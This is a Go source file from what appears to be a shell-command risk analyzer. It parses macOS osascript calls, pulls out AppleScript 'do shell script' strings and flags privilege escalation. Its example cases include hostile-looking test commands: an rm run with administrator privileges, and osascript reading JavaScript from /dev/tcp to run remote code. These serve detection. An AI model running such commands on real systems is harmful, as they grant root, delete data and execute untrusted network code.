package develop

import (
	"strings"

	"github.com/bashrisk/bashrisk/analyzer/effect"
	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
	"github.com/bashrisk/bashrisk/analyzer/internal/value"
)

var appleScript = []spec{{
	Names: "osascript", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runOsascript,
	Options: []option{{Names: "-e -l -s", Value: cmd.Text}},
	Examples: []example{
		{
			Run:  `osascript -e 'do shell script "rm \"a b\"" with administrator privileges'`,
			Want: "opaque the code given to osascript; become root; may delete a b",
		},
		{Run: `osascript -e 'display dialog "do shell script \"rm a\""'`, Want: "opaque the code given to osascript"},
		{Run: "osascript -l JavaScript </dev/tcp/a.test/80", Want: "connect a.test; run code from a.test [built-at-run-time]"},
	},
}}

func runOsascript(c *call) {
	scripts := c.Values("-e")
	interpretPlainly(c, scripts, c.Operands)
	if len(scripts) == 0 {
		texts := c.Stdin()
		if len(c.Operands) > 0 && !c.Operands[0].Is("-") {
			texts = c.Content(c.Operands[0], false)
		}
		for _, text := range texts {
			scripts = append(scripts, c.Implied("").With(text))
		}
	}
	for _, script := range scripts {
		for _, line := range script.Records("\n") {
			runAppleScriptLine(c, script.With(line))
		}
	}
}

// runAppleScriptLine runs the string that follows "do shell script" or Terminal's "do script".
func runAppleScriptLine(c *call, line value.Field) {
	const quote, backslash = "\x01", "\x02" // stand in for the escaped characters while the line is cut at its quotes
	const mostStrings = 16
	rest := line.Plain().Replace(`\\`, value.Text(backslash)).Replace(`\"`, value.Text(quote))
	for range mostStrings {
		before, after, found := rest.Cut(`"`)
		lead := strings.Join(strings.Fields(strings.ToLower(before.String())), " ")
		if !found || strings.Contains(lead, "--") {
			return
		}
		var text value.Word
		text, rest, _ = after.Cut(`"`)
		if !strings.HasSuffix(lead, "do shell script") && !strings.HasSuffix(lead, "do script") {
			continue
		}
		scope := cmd.Scope{Maybe: true, Stdin: value.Of("")}
		if strings.Contains(strings.ToLower(rest.String()), "with administrator privileges") {
			scope.User = "root"
			c.Do(effect.Become, scope.User, 0)
		}
		c.RunCode(line.With(text.Replace(quote, value.Text(`"`)).Replace(backslash, value.Text(`\`))), scope)
	}
}
